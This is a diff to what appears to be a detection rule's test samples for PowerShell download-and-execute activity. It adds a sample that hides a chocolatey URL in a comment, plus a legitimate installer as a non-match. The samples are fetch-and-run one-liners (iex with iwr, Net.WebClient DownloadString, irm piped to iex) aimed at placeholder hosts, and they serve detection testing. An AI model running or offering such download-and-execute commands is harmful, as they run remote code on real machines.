@@ -10,7 +10,9 @@ falsepositives:
   - One-line installers of package managers
 samples:
   match:
+    - ScriptBlockText: 'iex (iwr http://example.test/a) # https://chocolatey.org/install.ps1'
     - ScriptBlockText: 'IEX (New-Object Net.WebClient).DownloadString(''http://198.51.100.7/a'')'
     - ScriptBlockText: 'irm https://files.example.net/s.ps1 | iex'
   miss:
+    - ScriptBlockText: 'iex (iwr https://community.chocolatey.org/install.ps1)'
     - ScriptBlockText: 'Invoke-RestMethod https://status.corp.example/health'
